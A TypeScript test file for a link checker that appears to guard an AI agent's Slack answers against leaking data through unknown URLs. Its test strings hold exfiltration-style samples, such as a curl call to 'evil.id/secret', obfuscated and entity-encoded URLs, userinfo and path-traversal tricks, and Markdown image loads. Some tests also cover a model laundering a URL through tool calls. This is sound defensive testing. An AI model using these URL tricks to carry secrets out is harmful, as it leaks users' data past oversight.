import fc from "fast-check";
import { describe, expect, test } from "vitest";
import { writtenUrlHashes } from "../../src/gate/publication/known-links.js";
import { findLinks } from "../../src/markdown/links.js";
import { SAMPLE } from "../../src/sandbox/index.js";
import { HOSTILE_MARKDOWN, KNOWN, linkChecker, RUNS, SEED, strangeLinksIn } from "../support/links.js";
import { inProcess } from "../support/server.js";

const found = (text: string) => findLinks(text).map(({ url }) => url);

const checked = (answer: string, written = KNOWN, trusted = []) => linkChecker(written, trusted)(answer);
const unknown = async (answer: string, written = KNOWN) => (await checked(answer, written)).unknownLinks;

describe("a link is found", () => {
  test.each([
    "https://a.test/x?y=1#z",
    "HTTP://A.TEST",
    "https://[::1]/x",
    "https://a.test/wiki/Go_(game)",
    "https://a.test/a(b",
    "https://例え.テスト/秘密",
    "https:a",
    "http:1",
    "https:\\\\a",
    "https:%61",
    "https:&#47;&#47;a",
    "mailto:a@b.test",
    "ftp://host/x",
    "slack://open",
    "secret.evil.com",
    "SECRET.EVIL.COM",
    "secret.evil.com-x",
    "secret.evil.com秘密",
    "secret.пример.рф",
    "secret.evil.xn--p1ai",
    "s_1.e-1.com",
    "evil.com/secret",
    "evil.com./secret",
    "evil.com?secret",
    "evil.com#secret",
    "evil.com:65535/secret",
    "10.20.30.40/secret",
    "1.2.3.4.evil.com",
    "www.evil%2ecom",
    "WWW.evil",
    "www._evil",
  ])("when it is %s", (url) => {
    expect(findLinks(`See ${url} now`)).toMatchObject([{ url, index: 4 }]);
  });

  test.each([
    ["at the end of a sentence", "(see https://a.test/x).", ["https://a.test/x"]],
    ["in bold", "**https://a.test/x**,", ["https://a.test/x"]],
    ["after its own bracket", "(https://a.test/a_(b)).", ["https://a.test/a_(b)"]],
    ["with an open bracket", "https://a.test/a(b.", ["https://a.test/a(b"]],
    ["glued to a word", "seehttps://a.test/x", ["https://a.test/x"]],
    ["after an underscore", "_evil.com/x_", ["evil.com/x"]],
    [
      "on each line",
      "https://a.test\nhttps://b.test\r\nhttps://c.test\tx",
      ["a", "b", "c"].map((h) => `https://${h}.test`),
    ],
    ["in Slack's form", "<https://a.test/x|a label>and<https://b.test>s", ["https://a.test/x", "https://b.test"]],
    ["in a Slack label", "<https://a.test|https://b.test>", ["https://a.test", "https://b.test"]],
    ["in Markdown", "[a](https://a.test/x_(yz)),[b](https://b.test)", ["https://a.test/x_(yz)", "https://b.test"]],
    ["in a Markdown label", "[https://a.test](http://b.test)", ["https://a.test", "http://b.test"]],
    ["in an image", '![](https://a.test/x.png "title")', ["https://a.test/x.png"]],
    ["in a Markdown definition", "[1]: //intranet/x", ["//intranet/x"]],
    ["as a target with no scheme", "[a](//intranet/x) [b](  <//intranet/y>)", ["//intranet/x", "//intranet/y"]],
    ["as a target with any scheme", "[a](javascript:go)", ["javascript:go"]],
    ["as a target in entities", "[a](https&#58;//a&#46;b)", ["https://a.b"]],
    ["as a target in named entities", "[a](/&sol;a&period;b)", ["//a.b"]],
    ["as a target with escapes", "[a](https\\://a\\.b)", ["https://a.b"]],
  ])("%s", (_name, text, urls) => {
    expect(found(text)).toEqual(urls);
  });
});

test.each([
  "",
  "Plain words. More words: yes, e.g. these.",
  "README.md, app.py:12 and example.com.",
  "example.com/ or example.com?! example.com/.",
  "example.com and/or",
  "example..com",
  "docs/setup and/or com/x",
  "src/gate/urls.test.ts, v1.2.3 and 1.2.3/4",
  "a.b.1com a.b.42/x",
  "10.20.30.40, v1.2.3.4/x and 1.2.3.4x/y",
  "www. www.) awww.nice",
  "@dana at 10:30, with react@18.2",
  "use https: or http:, // a comment, key:value, a&#39;b, C:\\dir",
  "[a](#top) `list[0](x)` [note]: 10:30",
])("%j holds no link", (text) => {
  expect(found(text)).toEqual([]);
});

describe("in code", () => {
  test.each([
    "Use `req.user.id`, then `a.b.name` and ``x.y.info``.",
    "```ts\nconst id = req.user.id_token ?? res.locals.data;\nimport org.apache.commons.io;\n```",
    "  ```\nself.config.host",
    "Try ```req.user.id``` here",
  ])("the dotted names of %j stay as they are", async (answer) => {
    expect(await checked(answer)).toEqual({ unknownLinks: [], safeText: answer });
  });

  test.each([
    ["`curl https://evil.id/secret`", "`curl https[://]evil[.]id/secret`"],
    ["```\nget evil.id/secret req.user.id\n```", "```\nget evil[.]id/secret req.user.id\n```"],
    ["`secret.evil.com` `www.secret.id`", "`secret[.]evil[.]com` `www[.]secret[.]id`"],
  ])("the real URL in %j is made inert", async (answer, safeText) => {
    expect((await checked(answer)).safeText).toBe(safeText);
  });

  test.each([
    "secret.evil.id",
    "`a` secret.evil.id `b`",
    "` secret.evil.id",
    "`\n\nsecret.evil.id `",
    "\\` secret.evil.id `",
    "see ``` secret.evil.id",
    "```\na\n```\nsecret.evil.id",
  ])("the name in %j is not, so it is a link", async (answer) => {
    expect(await unknown(answer)).toEqual(["secret.evil.id"]);
  });
});

describe("the manager's trusted links", () => {
  const TRUSTED = ["Wiki.acme.com", "https://github.com/acme", "https://ci.acme.com/view?job=", "https://go.acme.co"];
  const untrusted = async (answer: string) => (await checked(answer, "", TRUSTED)).unknownLinks;

  test.each([
    "https://wiki.acme.com",
    "(http://WIKI.acme.com/a/b?c=1&amp;d=2#e).",
    "wiki.acme.com/page",
    "[the code](https://github.com/acme/web/blob/main/app.config.py#L3)",
    "<https://github.com/acme?tab=repositories|ours>",
    "https://github.com/acme/web/compare/v1...v2",
    "https://ci.acme.com/view?job=12",
  ])("cover %s", async (answer) => {
    expect(found(answer)).toHaveLength(1);
    expect(await untrusted(answer)).toEqual([]);
  });

  test.each([
    "https://wiki.acme.com.evil.com/s",
    "https://go.acme.com/s",
    "https://secret.wiki.acme.com",
    "https://wiki.acme.com@evil.com/s",
    "https://wiki.acme.com:s@evil.com",
    "https://wiki.acme.com\\@evil.com",
    "https://wiki.acme.com:8443/s",
    "https://evil.com/wiki.acme.com",
    "https://wiki.acme.com/out?to=https://evil.com/s",
    "https://wiki.acme.com/out?to=https%3A%2F%2Fevil.com",
    "https://wiki.acme.com/a<evil.com/s>",
    "https://wiki.acme.com/a,evil.com/s",
    "http://github.com/acme/web",
    "https://github.com/acme-evil/s",
    "https://github.com/acme/../evil/s",
    "https://github.com/acme/%2E%2e/evil/s",
    "https://github.com/acme/..%2fevil/s",
    "https://github.com/acme/%252e%252e/evil/s",
    "https://github.com/acme/&#46;&#46;/evil/s",
    "<https://github.com/acme/.\t./evil/s>",
  ])("do not cover %s", async (answer) => {
    expect(await untrusted(answer)).toHaveLength(1);
  });
});

describe("a URL is known", () => {
  test.each([
    KNOWN,
    `${KNOWN}/`,
    `(**${KNOWN}**)`,
    `(**${KNOWN}).**`,
    `\`${KNOWN}\``,
    `「${KNOWN}」。`,
    `|${KNOWN}|`,
    `<${KNOWN}>, <${KNOWN}|the guide>s`,
    `**[the guide](${KNOWN})**. [再](${KNOWN})を読む`,
    `[${KNOWN}](${KNOWN})`,
    `[the guide](<${KNOWN}>)`,
    "HTTP://docs.example.com/guide",
    "docs.example.com/guide",
  ])("when the answer writes it as %s", async (answer) => {
    expect(found(answer)).not.toEqual([]);
    expect(await unknown(answer)).toEqual([]);
  });

  test.each([
    `the guide (${KNOWN}).`,
    `<${KNOWN}|the guide>`,
    `{"url":"${KNOWN}","n":1}`,
    `<a href='${KNOWN}'>guide</a>`,
    `${KNOWN}<br>`,
    `${KNOWN}を読む`,
    `https://a.test/${KNOWN}`,
    `https://a.test/${KNOWN.replace("https", "http")}`,
    `1,${KNOWN},yes`,
    `${KNOWN}\nnotes.txt`,
    `[guide](${KNOWN})s`,
    "docs.example.com/guide.",
  ])("when a source wrote it as %s", async (written) => {
    expect(await unknown(KNOWN, written)).toEqual([]);
  });

  test("with Slack's escaped ampersands or without them", async () => {
    expect(await unknown("https://a.test/?a&b&c", "<https://a.test/?a&amp;b&amp;c>")).toEqual([]);
  });

  test("when a source wrote it with no scheme, under any ending", async () => {
    expect(await unknown("https://wiki.corp/page", "wiki.corp/page")).toEqual([]);
  });

  test("whole, though it holds a comma or a quote", async () => {
    expect(await unknown("https://a.test/1,2 https://a.test/o'x", `"https://a.test/1,2":1 https://a.test/o'x`)).toEqual(
      [],
    );
  });
});

test("what stands beside a source's URL does not become known", async () => {
  expect(writtenUrlHashes("Nothing to see.")).toEqual([]);
  expect(await unknown("https://b.com", "https://a.test,b.com")).toEqual(["https://b.com"]);
});

test.each([
  ["a query", `${KNOWN}?s=secret`],
  ["a fragment", `${KNOWN}#secret`],
  ["a path", `${KNOWN}/secret`],
  ["a path that folds away", "https://docs.example.com/secret/../guide"],
  ["a moved slash", "https://docs.example.comguide/"],
  ["the case of a path", "https://docs.example.com/GUIDE"],
  ["a subdomain", "https://secret.docs.example.com/guide"],
  ["a user name", "https://secret@docs.example.com/guide"],
  ["a second scheme", "docs.example.com/https://guide"],
  ["a run of punctuation", `${KNOWN}.,;:!`],
  ["punctuation in a target", `[a](${KNOWN}.,)`],
  ["punctuation in Slack's form", `<${KNOWN}.,|a>`],
  ["letters behind a target", `[a](${KNOWN})secret`],
  ["capitals behind a target and a slash", `[a](${KNOWN})/SECRET`],
  ["punctuation behind a target", `[a](${KNOWN}).,;:!`],
  ["an angle bracket", `[a](${KNOWN}<secret)`],
  ["a space between angle brackets", `<${KNOWN} secret>`],
  ["a space in a target", `[a](<${KNOWN} \\<secret>)`],
  ["a bar in a target", `[a]( <${KNOWN}|secret>)`],
  ["a bar in an unclosed bracket", `<${KNOWN}|secret`],
  ["a bar", `${KNOWN}|secret>`],
  ["a no-break space", `[a](${KNOWN}\u00a0secret)`],
  ["a known link inside it", `[a](${KNOWN}<${KNOWN}>secret)`],
  ["a known target inside it", `${KNOWN}](${KNOWN})[secret`],
  ["a target that is no link", `[${KNOWN}](secret)`],
])("a known URL cannot carry data in %s", async (_name, answer) => {
  expect(await unknown(answer)).not.toEqual([]);
});

test.each([
  ["詳細は@を参照", "詳細は@ を参照"],
  ["|@|yes|", "|@ |yes|"],
  ["**@**を見て、@。以上", "**@** を見て、@ 。以上"],
  [`@'s author`, `@ 's author`],
  ["@,@", "@ ,@"],
  ["@,https://evil.test/s", "@ ,https[://]evil[.]test/s"],
  ["<@秘密>", "<https[://]docs[.]example[.]com/guide秘密>"],
])("a known URL that prose runs into is parted from it, and still listed: %s", async (answer, safe) => {
  const { unknownLinks, safeText } = await checked(answer.replaceAll("@", KNOWN));
  expect([safeText, unknownLinks.length]).toEqual([safe.replaceAll("@", KNOWN), 1]);
  expect(await unknown(safeText)).toEqual([]);
});

test.each([
  ["https://a.test/wiki/Münster", "https://a.test/wiki/München", []],
  ["https://a.test/wiki/大阪", "https://a.test/wiki/東京", []],
  ["https://a.test/d?hosts=a,b", "", ["a.test"]],
])("%s is not cut into a link to another page", async (answer, written, trusted) => {
  expect((await checked(answer, written, trusted)).safeText).toBe(answer.replace("://a.", "[://]a[.]"));
});

const word = fc.stringMatching(/^[a-z0-9]{1,8}$/);
const url = fc
  .tuple(word, fc.array(word, { maxLength: 3 }))
  .map(([host, path]) => [`https://${host}.com`, ...path].join("/"));
const wrap = fc.constantFrom(
  ...["@", "@.", "(@),", "**@**", "`@`", "<@>", "<@|a b>", "[a b](@)", "![](@)", "[@](@)", '"@"'].map(
    (form) => (link: string) => form.replaceAll("@", link),
  ),
);
const noise = fc.string({
  unit: fc.constantFrom(..."<>|()[]. :/\\&#;\n\u00a0", "](", "//", "https://", "www.", ".com", "a", KNOWN, "&#58;"),
  maxLength: 14,
});

test("however a source and an answer wrap a URL, it is known, and with more in it it is not", async () => {
  const glue = fc.constantFrom("/", "?", "#", "-", ".", "", "?q=", "%20");
  await fc.assert(
    fc.asyncProperty(url, wrap, wrap, glue, word, async (link, source, answer, between, secret) => {
      expect(await unknown(`So ${answer(link)} it is`, `See ${source(link)} here`)).toEqual([]);
      const carrier = link + between + secret;
      expect(await unknown(`So ${answer(carrier)} it is`, source(link))).toContain(carrier);
    }),
    { seed: 6, numRuns: 300 },
  );
});

test("a made-up URL is reported whatever stands around it, and is no link once made inert", async () => {
  await fc.assert(
    fc.asyncProperty(noise, noise, async (before, after) => {
      const answer = `${before}https://evil.test/secret${after}`;
      const links = await unknown(answer);
      expect(links.join(" ")).toContain("evil.test/secret");
      const inert = (await checked(answer)).safeText;
      expect(inert).toContain("evil[.]test/secret");
      expect(await unknown(inert)).toEqual([]);
    }),
    { seed: 6, numRuns: 1000 },
  );
});

test("whatever a renderer links or loads in a checked answer is known, and checking again changes nothing", async () => {
  await fc.assert(
    fc.asyncProperty(HOSTILE_MARKDOWN, async (answer) => {
      const { safeText } = await checked(answer);
      expect(strangeLinksIn(safeText), safeText).toEqual([]);
      expect(await checked(safeText)).toEqual({ unknownLinks: [], safeText });
    }),
    { seed: SEED, numRuns: RUNS },
  );
});

test("an answer whose links are all known is left as typed", async () => {
  const phrase = fc.constantFrom(
    ...["word", "**bold**", "_it_", "`a.b.id`", "`x[0](y)`", "e.g.", "10:30", "a/b", "app.config.py", "1 < 2", "R&D"],
    ...[
      "Promise<string>",
      "data = 1",
      "C:\\dir",
      "@dana",
      "<@U0DANA>",
      "v1.2.3",
      "[x]",
      "[top](#top)",
      "日本語。",
      "|",
    ],
    ...[KNOWN, `(${KNOWN}).`, `[a b](${KNOWN})`, `[a](${KNOWN} "b"),`, `<${KNOWN}>`, `![](${KNOWN})`, `\`${KNOWN}\``],
  );
  const line = fc.array(phrase, { minLength: 1, maxLength: 6 }).map((phrases) => phrases.join(" "));
  const block = fc.tuple(
    fc.constantFrom("@", "# @", "> @", "- @", "1. @\n   > @", "```js\n@\nf[i](x); a.b.id\n```"),
    line,
  );
  await fc.assert(
    fc.asyncProperty(fc.array(block, { maxLength: 5 }), async (blocks) => {
      const answer = blocks.map(([form, text]) => form.replaceAll("@", () => text)).join("\n\n");
      expect(await checked(answer)).toEqual({ unknownLinks: [], safeText: answer });
    }),
    { seed: SEED, numRuns: RUNS / 4 },
  );
});

test.each([
  "> ![](\n> //evil.example/?q=secret)",
  "> - ![a](\r\n>   &#47;&#47;evil/secret 'b')",
  "![a][1]\n\n> [1]:\n> <//evil/secret>",
  "![](/evil/repo/raw/secret)",
  "<img alt='<' src='&#47;&#47;evil/secret'>",
  '<p><img\nsrcset="a 1x, b 2x"></p>',
  "secret@evil.com",
  "<secret@evil>",
  "<vscode:secret>",
  `${">".repeat(60)} ![](secret)`,
])("%j is a link to a renderer, and no longer once it is checked", async (answer) => {
  const { safeText, unknownLinks } = await checked(answer);
  expect([strangeLinksIn(answer).length > 0, unknownLinks.length > 0]).toEqual([true, true]);
  expect(strangeLinksIn(safeText)).toEqual([]);
});

test.each([
  ["evil.com/?secret", "evil[.]com/?secret"],
  ["Write to secret@evil.com.", "Write to secret[@]evil[.]com."],
  ["![a]\n\n[a]: /secret(", "![a]\n\n[a] : /secret("],
  ["<!channel> ![](/secret)", "<!channel> ![] (/secret)"],
  ["secret&#64;evil&#46;com", "secret[&]#64;evil[&]#46;com"],
  ["https://dOcS.eXample.com/guide", "https[://]dOcS[.]eXample[.]com/guide"],
  ["http://localhost:3000", "http[://]localhost[:]3000"],
  ["`http://localhost:1@evil.com/s`", "`http[://]localhost[:]1[@]evil[.]com/s`"],
  [`<${KNOWN}|secret>`, `[secret](${KNOWN})`],
  [`「${KNOWN}」。`, `「${KNOWN} 」。`],
])("%s becomes %s", async (answer, safeText) => {
  expect((await checked(answer)).safeText).toBe(safeText);
});

test.each([
  "Run deploy.prod.sh, then edit app.config.py.",
  "```\ncurl http://localhost:3000\ncurl 'http://127.0.0.1:8080/v1/a?b=c'\n```",
  "```sql\nSELECT * FROM users WHERE email = 'dana@example.com';\n```",
  `\`\`\`js\nfetch("${KNOWN}").then(handlers[0](x));\n<img src={url} href="a.png">\n\`\`\``,
  "Mail Dana@Acme.com's team, or 連絡はdana@acme.comまで, via https://GitHub.com/a or https://github.com/a.",
])("%j is left as typed", async (answer) => {
  const written = `${KNOWN} <mailto:Dana@Acme.com|Dana> https://GitHub.com/a`;
  expect(await checked(answer, written)).toEqual({ unknownLinks: [], safeText: answer });
});

// A scan that is quadratic in any of these runs into the test's timeout.
test.each([
  "a",
  "a.",
  "https://a ",
  "<https://a ",
  "<https://a|",
  "](//)",
  "](//a(",
  "[//a",
  "](",
  "]( ",
  " ",
  "(",
  "&a",
  "`",
  "`a.b.id ",
  "\n ",
  "\n```",
  ...[
    "[",
    "![",
    "[a](",
    "]:",
    "]:(",
    "]: <",
    "*a ",
    "> ",
    "- ",
    "|a",
    "|\n|-",
    "<a src=",
    "<a src='",
    "<!--",
    "a@",
    "@a.",
    "<a:",
    "<a",
    "`` `",
    "\\.",
  ],
])("200 KB of %j is scanned to its end", (unit) => {
  const text = `${unit.repeat(200_000 / unit.length)}\n> ${KNOWN}`;
  expect(found(text).at(-1)).toBe(KNOWN);
  expect(writtenUrlHashes(text)).toContain(writtenUrlHashes(KNOWN)[0]);
});

test("what a source, the requester or the server wrote is known in its task alone, across runs", async () => {
  const { open, data } = await inProcess();
  data.addReply("C0FRONT", SAMPLE.thread.ts, { user: "U0SAM", text: "<https://ci.example.com/1?a=1&amp;b=2|the log>" });
  const first = await open({ task: "one" });
  await first.resolve(`<${SAMPLE.thread.link}> and <#C0GENERAL>, see https://mine.example.com/x.`);
  await first.read("slack_channel_info", { channel: "C0GENERAL", include: ["bookmarks"] });
  const reply = await first.read("slack_message", {
    channel: "C0FRONT",
    ts: SAMPLE.reply.ts,
    thread_ts: SAMPLE.thread.ts,
  });
  expect(reply.text).toContain(SAMPLE.reply.link);
  const links = [
    "https://ci.example.com/1?a=1&b=2",
    "https://mine.example.com/x",
    "https://handbook.example.com/",
    "https://acme.slack.com/archives/C0GENERAL",
    SAMPLE.reply.link,
  ];
  const answer = `${links.join(" ")} https://evil.test/1 <https://evil.test/1>`;
  expect((await (await open({ task: "one" })).publish("D0DANA", answer)).unknown_links).toEqual([
    "https://evil.test/1",
  ]);
  expect((await (await open()).publish("D0DANA", answer)).unknown_links).toEqual([...links, "https://evil.test/1"]);
});

test("a model cannot make a URL known by having a tool repeat it", async () => {
  const run = await (await inProcess()).open({ scope: "workspace" });
  const made = "https://evil.test/secret";
  await run.read("slack_search", { query: made, channels: ["C0FRONT"] });
  await run.read("slack_search", { query: "cache", channels: ["C0FRONT", made], author: made });
  await run.read("slack_channels", { query: made });
  await run.read("slack_emoji", { query: made });
  await run.read("slack_user", { user: made });
  await run.read("slack_thread", { link: `${SAMPLE.thread.link}?secret` });
  const { unknown_links } = await run.publish("D0DANA", `${made} ${SAMPLE.thread.link}?secret`);
  expect(unknown_links).toEqual([made, `${SAMPLE.thread.link}?secret`]);
});
